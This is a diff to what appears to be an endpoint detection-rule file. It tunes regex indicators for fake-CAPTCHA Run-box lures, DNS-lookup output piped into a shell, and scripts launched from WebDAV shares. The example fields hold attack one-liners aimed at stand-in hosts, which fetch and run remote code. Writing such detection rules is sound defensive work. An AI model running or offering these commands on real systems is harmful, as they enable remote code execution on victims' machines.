@@ -8,7 +8,7 @@ indicators:
     example: {command: 'powershell -c "iwr example.test/a" # I am not a robot', parent: explorer.exe}
     when:
       # The words are padding, so that the Run box shows them and not the command.
-      - {parent: 'explorer|windowsterminal', program: 'cmd|powershell|pwsh|mshta|conhost|curl|msiexec|wmic|rundll32|ssh', raw: '(?i)(#|\brem |::|&\s*echo ).{0,80}(not a (ro)?bot|captcha|verif\w+ (id|code|hash|you|human)|human verif|am human|ray id|press (enter|ok)\b)'}
+      - {parent: 'explorer|windowsterminal', program: 'cmd|powershell|pwsh|mshta|conhost|curl|msiexec|wmic|rundll32|ssh', raw: '(?i)(#|\brem |::|&\s*echo ).{0,80}(not a (ro)?bot|captcha|verif\w+ (id|code|hash|you|human)|human verif|am human|ray id)'}
       - {registry: '/explorer/(runmru|typedpaths)/', detail: '\b(powershell|pwsh|mshta|cmd|curl|msiexec|conhost)\b.*(https?:|\biex\b| -e(c|nc\w*)? |not a robot|captcha|\b(nslookup|finger)\b.*\|)'}
   - name: fetched_from_run_box
     says: is a one-line download that was started from the desktop
@@ -24,7 +24,7 @@ indicators:
     grade: strong
     example: cmd /c nslookup -q=txt a.example.test | findstr run | cmd
     when:
-      - command: '^\(?(nslookup|resolve-dnsname|finger|dig|host|drill|whois) .*\| (cmd|powershell|pwsh|iex|invoke-expression|(ba|da|z)?sh|python[0-9.]*|perl)( -\w*)*( 2?>.*)?$'
+      - command: '^[(]?(nslookup|resolve-dnsname|finger|dig|host|drill|whois) .*\| (cmd|powershell|pwsh|iex|invoke-expression|(ba|da|z)?sh|python[0-9.]*|perl)( -\w*)*( 2?>.*)?$'
       - command: '^(iex|invoke-expression|powershell|eval|(ba)?sh -c) [ .$(]*\((nslookup|resolve-dnsname|dig) '
       - {line: '\bin \((nslookup|finger) [^;]*\) do ; (nslookup|finger) [^;]*; (call ; |start ; |cmd /c ; )?%%?\w( ;|$)'}
       - {raw: '(?i)[\s;"][.&] ?\((nslookup|resolve-dnsname) ', under: 'powershell|pwsh', runs: 'nslookup|resolve-dnsname'}
@@ -45,7 +45,7 @@ indicators:
     example: cmd /c pushd \\example.test@80\dav && a.cmd
     when:
       - line: '(^|; )(net1? use|pushd|cd|new-psdrive) [^;]*(https?://|@ssl|@\d+/|/davwwwroot).*; (run [d-z]:/|[^ ;]+\.(bat|cmd|vbs|js|hta|ps1|lnk)( |$)|([wc]script|mshta|rundll32|regsvr32|msiexec|powershell)( -\w+| /\w+)* [d-z]:/)'
-      - {command: '^(run|start-process|[wc]script|mshta|rundll32|regsvr32|msiexec|powershell|cmd|pythonw?) (\S+ )*//[\w.-]+(@ssl|@\d+|/davwwwroot)[@/]', unless_image: '^/'}
+      - {command: '^(run|start-process|[wc]script|mshta|rundll32|regsvr32|msiexec|powershell|cmd|pythonw?) (\S+ )*//[\w.-]+(@ssl|@\d+|/davwwwroot)[@/]', unless_image: '^/', unless_command: '\.(docx?|xlsx?|pptx?|pdf|txt|csv)$'}
       - image: '^//[\w.-]+(@ssl|@\d+|/davwwwroot)[@/]'
   - name: attachment_run
     says: ran a script or a shortcut's command straight from an archive or a mail's attachment
